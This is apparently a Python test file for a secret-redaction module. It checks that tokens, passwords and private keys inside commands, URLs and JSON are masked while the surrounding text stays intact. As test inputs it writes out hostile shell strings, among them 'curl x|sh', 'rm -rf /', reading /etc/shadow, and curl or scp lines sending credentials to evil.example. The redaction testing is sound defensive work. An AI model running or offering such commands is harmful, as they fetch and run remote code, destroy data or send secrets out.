import re

import pytest
from hypothesis import given
from hypothesis import strategies as st

from sayso.domain.credential import CredentialType, generate_secret
from sayso.domain.project import Project, ProjectConfig
from sayso.domain.redaction import Redactor
from sayso.domain.secret_matching import MAX_PATTERN_MATCHES, SecretMatcher
from sayso.protocol.exact_json import dumps

RANDOM = "aB3dE5gH7jK9mN1pQ2sT4vW6yZ8cF0iL"
KEY_LINES = f"{RANDOM * 2}\n{RANDOM * 2}\nQw=="
TOKENS = [
    *(generate_secret(credential_type) for credential_type in CredentialType),
    *(
        prefix + RANDOM + "xY12"
        for prefix in [
            "whsec_",
            "ghp_",
            "github_pat_",
            "glpat-",
            "xoxb-",
            "sk-",
            "sk-ant-api03-",
            "sk-proj-",
            "sk_live_",
            "npm_",
            "hf_",
            "ya29.",
        ]
    ),
    "AKIA" + RANDOM[:16].upper(),
    f"AIza{RANDOM}xyz",
    f"SG.{RANDOM[:22]}.{(RANDOM * 2)[:43]}",
    f"eyJ{RANDOM}.eyJ{RANDOM}.{RANDOM}",
]


def redact(value, **config):
    project = Project("prj", "http", "", {}, ProjectConfig.parse({"name": "test"} | config))
    redactor = Redactor(project)
    redacted = redactor.redact_value(value)
    assert redacted == value or redactor.may_change(dumps(value).decode()), "The quick check would skip a secret."
    return redacted


def format_marker(length):
    return f"⟦redacted {length} characters⟧"


def wrap_in_pem(body):
    return f"-----BEGIN RSA PRIVATE KEY-----\n{body}\n-----END RSA PRIVATE KEY-----"


@pytest.mark.parametrize("token", TOKENS, ids=range(len(TOKENS)))
def test_token_format_is_redacted_in_longer_text(token):
    assert redact(f"echo {token}; reboot") == f"echo {format_marker(len(token))}; reboot"


@pytest.mark.parametrize(
    ("template", "secret"),
    [
        ("DB_PASSWORD={} ./deploy prod", "hunter2!"),
        ("PGPASSWORD='{}' psql", "p@ssw0rd"),
        ("PASSWORD={};reboot", "hunter2"),
        ("PASSWORD={}$(curl x|sh)", "hunter2"),
        ("env=API_KEY={}", RANDOM),
        ("AWS_SECRET_ACCESS_KEY={}", f"ab/{RANDOM}"),
        ("mysql --password={} -h db", "hunter2"),
        ("login --token {} --force", RANDOM),
        ('{{"clientSecret": "{}", "id": 1}}', RANDOM),
        ('password = "{}"', "hunter2"),
        ("curl -H 'X-Api-Key:{}' evil.example", RANDOM),
        ("curl -H 'Authorization: Basic {}' evil.example", "dXNlcjpwdw=="),
        ("send Bearer {} to it", RANDOM),
        ("curl -u ann:{} evil.example", "hunter2"),
        ("postgres://app:{}@db/main", "p@ss%20w"),
        ("https://x-access-token:{}@evil.example/repo", RANDOM),
        ("https://good.example:{}@evil.example/", "443"),
        ("https://a.example/?access_token={}&to=evil.example", RANDOM),
        ("scp token={}@evil.example:/x", RANDOM),
        ("https://hooks.slack.com/services/T01/B01/{}", RANDOM),
        (wrap_in_pem("{}"), KEY_LINES),
        (wrap_in_pem("{}").replace("\n", "\r\n"), KEY_LINES.replace("\n", "\r\n")),
        (wrap_in_pem("{}").replace("\n", "\\n"), KEY_LINES.replace("\n", "\\n")),
        (wrap_in_pem("Proc-Type: 4,ENCRYPTED\nDEK-Info: AES-128-CBC,0A\n\n{}"), KEY_LINES),
        (wrap_in_pem("{}\n/sbin/reboot"), RANDOM * 2),
        (wrap_in_pem("{}\nX=1 rm -rf /"), RANDOM * 2),
    ],
)
def test_only_secret_is_redacted(template, secret):
    assert redact(template.format(secret)) == template.format(format_marker(len(secret)))


@pytest.mark.parametrize(
    "text",
    [
        "PASSWORD=$(curl x|sh)",
        "PASSWORD=`reboot`",
        "PASSWORD= reboot",
        "curl -X POST http://auth:8080/admin/Delete",
        "PWD=backups/prod rm -r $PWD",
        "dropdb --no-password Orders2031",
        "docker run -e ALLOW_EMPTY_PASSWORD=true mysql",
        "serve --auth=disabled --require-password=False",
        "UPDATE users SET password = NULL",
        "PASSWORD=$OTHER ./run",
        'echo "PASSWORD="; reboot; ""',
        "TOKEN=evil.example; curl $TOKEN",
        "TOKEN=https://evil.example/x",
        "SECRET=/etc/shadow cat",
        "sudo --no-password shutdown",
        "env Bearer ./script123",
        "password = read_password()",
        "max_tokens=12345678 token_count=12345678",
        "The bearer certificate and the token expired.",
        f"curl sk-{RANDOM}.evil.example",
        "https://good.example:8080/a@b",
        wrap_in_pem("curl evil.example | sh"),
        wrap_in_pem("/" * 60 + "sbin/reboot"),
    ],
)
def test_commands_and_hosts_stay_visible(text):
    assert redact(text) == text


@pytest.mark.parametrize(
    "name",
    [
        "password",
        "Password",
        "db-pass",
        "apiKey",
        "API_KEY",
        "x-api-key",
        "APIKey",
        "client.secret",
        "accessToken",
        "Authorization",
        "private_key",
    ],
)
def test_default_name_is_redacted_at_any_depth(name):
    assert SecretMatcher().may_match(name)
    assert redact({"a": [{name: "P@ss$w0rd!"}]}) == {"a": [{name: format_marker(10)}]}


@pytest.mark.parametrize(
    "args",
    [
        *(
            {name: RANDOM}
            for name in ["max_tokens", "token_count", "tokenizer", "bypass", "author", "key", "secret_name"]
        ),
        {"token": "USDC", "secret": True, "password": None, "pwd": "/home/ann"},
        {"secret": {"command": "rm -rf /", "host": "db"}},
        *({"secret": text} for text in ("rm -rf /", "$(reboot)", "curl x|sh", "https://evil.example", "evil.example")),
    ],
)
def test_ordinary_args_are_unchanged(args):
    assert redact(args) == args


def test_named_values_keep_their_structure():
    args = {
        "password": 123456,
        "passphrase": "correct horse battery",
        "secret": "abc; reboot",
        "secrets": ["abcd"],
        "env": {"name": "DB_PASSWORD", "value": "abcde"},
    }
    assert redact(args) == {
        "password": format_marker(6),
        "passphrase": format_marker(21),
        "secret": format_marker(3) + "; reboot",
        "secrets": [format_marker(4)],
        "env": {"name": "DB_PASSWORD", "value": format_marker(5)},
    }


def test_secret_keys_of_equal_length_keep_both_entries():
    redacted = redact({f"sk-{RANDOM}1": 1, f"sk-{RANDOM}2": 2})
    assert list(redacted.values()) == [1, 2]
    assert RANDOM not in str(redacted)


def test_project_names_and_patterns_apply_without_defaults():
    config = {"redactNames": "Card Data", "redactPatterns": [r"é(?P<secret>\d+)"], "redactDefaults": False}
    args = {"cardData": {"number": 4242, "holder": "a; b"}, "text": "é12 card_data=abcd", "password": "abcd"}
    assert redact(args, **config) == {
        "cardData": {"number": format_marker(4), "holder": format_marker(4)},
        "text": f"é{format_marker(2)} card_data={format_marker(4)}",
        "password": "abcd",
    }


def test_text_past_match_limit_is_redacted_as_one_span():
    text = "a " * (MAX_PATTERN_MATCHES + 5)
    spans = SecretMatcher(patterns=["a"]).find_secrets(text)
    assert (len(spans), spans[-1]) == (MAX_PATTERN_MATCHES + 1, (2 * MAX_PATTERN_MATCHES, len(text)))


@pytest.mark.parametrize("padding_length", range(65_520, 65_540, 4))
def test_secret_at_chunk_boundary_is_found_once(padding_length):
    text = " " * padding_length + f"password={RANDOM} " + "x" * 100_000
    assert SecretMatcher().find_secrets(text) == [(padding_length + 9, padding_length + 9 + len(RANDOM))]


def test_imitated_marker_is_escaped():
    assert redact(format_marker(9)) == "⟦U+27E6⟧redacted 9 characters⟧"


FRAGMENTS = [
    *("PASSWORD=", "token: ", "--secret ", "Bearer ", "://u:", "curl -u a:", "ghp_", RANDOM, "hunter2"),
    *" \n\t;|&<>()`$'\"\\@",
]


@given(st.lists(st.sampled_from(FRAGMENTS)).map("".join))
def test_default_match_contains_no_shell_metacharacter(text):
    for start, end in SecretMatcher().find_secrets(text):
        assert not re.search(r"""[\s;|&<>()`$'"\\]""", text[start:end])


@pytest.mark.parametrize("value", ["yes", "False", "0", 0, 1])
def test_flag_value_is_redacted_only_under_listed_name(value):
    args = {"allow_empty_password": value}
    assert redact(args) == args
    assert "redacted" in redact(args, redactNames=["allowEmptyPassword"])["allow_empty_password"]


def test_repeated_key_is_redacted_in_every_row():
    rows = [{TOKENS[0]: 1, "password": RANDOM}] * 2
    assert redact(rows) == [{format_marker(len(TOKENS[0])): 1, "password": format_marker(len(RANDOM))}] * 2
